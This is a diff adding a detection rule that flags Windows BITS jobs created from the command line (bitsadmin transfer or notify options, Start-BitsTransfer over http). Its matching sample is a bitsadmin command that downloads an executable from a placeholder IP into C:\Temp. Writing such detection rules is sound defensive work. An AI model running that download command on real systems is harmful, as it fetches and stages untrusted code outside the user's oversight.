@@ -1,0 +1,19 @@
+id: bits-transfer
+title: BITS job made from a command line
+description: >-
+  BITS downloads in the background and can run a program afterwards. Check the job's address and notify command.
+logsource: {product: windows, category: process_creation}
+when: |
+  CommandLine contains 'bitsadmin' and CommandLine contains ['/transfer', '/addfile',
+      '/SetNotifyCmdLine'] or containsAll(CommandLine, ['Start-BitsTransfer', 'http'])
+techniques: [T1197, T1105]
+level: medium
+falsepositives:
+  - Deployment scripts
+samples:
+  match:
+    - Image: 'C:\Windows\System32\bitsadmin.exe'
+      CommandLine: 'bitsadmin /transfer j http://198.51.100.7/a.exe C:\Temp\a.exe'
+  miss:
+    - Image: 'C:\Windows\System32\bitsadmin.exe'
+      CommandLine: 'bitsadmin /list /allusers'
